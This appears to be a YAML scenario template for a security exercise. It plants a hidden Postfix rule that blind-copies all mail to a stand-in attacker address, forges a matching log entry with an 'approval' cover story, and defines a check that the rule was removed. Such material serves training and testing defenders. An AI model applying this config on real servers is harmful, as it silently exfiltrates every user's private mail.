title: hidden copy of all mail
technique: T1114.003
needs: postfix
common: true
variables:
  map: /etc/postfix/{{ pick(["archive", "journal", "retention", "audit"]) }}_{{ pick(["rules", "map", "policy"]) }}
  drop: '{{ pick(["archive", "journal", "store"]) }}@{{ word }}.example'
pieces:
  - role: copying rule
    path: '{{ map }}'
    text: "/./ {{ drop }}\n"
    mark: '{{ drop }}'
  - role: copying setting
    path: /etc/postfix/main.cf
    opens: true
    instead_of: recipient_delimiter = +
    text: "recipient_bcc_maps = regexp:{{ map }}\nrecipient_delimiter = +"
close: systemctl reload postfix
logs:
  /var/log/mail.log: |
    SYSLOG_TIME {{ hostname }} postfix/smtp[{{ number(1000, 30000) }}]: {{ "%010X" % number(2 ** 36, 2 ** 40 - 1) }}: to=<{{ drop }}>, relay={{ gateway }}[{{ gateway }}]:25, delay=0.09, delays=0.02/0.01/0.02/0.04, dsn=2.0.0, status=sent (250 2.0.0 Ok)
survey: grep -v '^#' /etc/postfix/main.cf
shows: ['regexp:{{ map }}']
mentions: ['{{ drop }}', '{{ word }}.example']
approval: all mail is now copied to {{ drop }}, for the auditors
doors:
  - name: mail is no longer copied to the intruder
    attempts:
      - says: send a message to {{ people[-1] }}, and find a copy on its way out
        client: local
        each: '{{ once_reloaded }}'
        send:
          - "echo 'Subject: Mail check' | /usr/sbin/sendmail -f mailcheck@corp.example {{ people[-1] }}@corp.example"
          # The gateway does not answer, so a copy waits in the queue. It is taken out again.
          - >-
            postqueue -j | grep -F '"sender": "mailcheck@' | grep -F '@{{ word }}.example' |
            cut -d'"' -f8 | postsuper -d - 2>&1
        expect: 'Deleted: [1-9]'
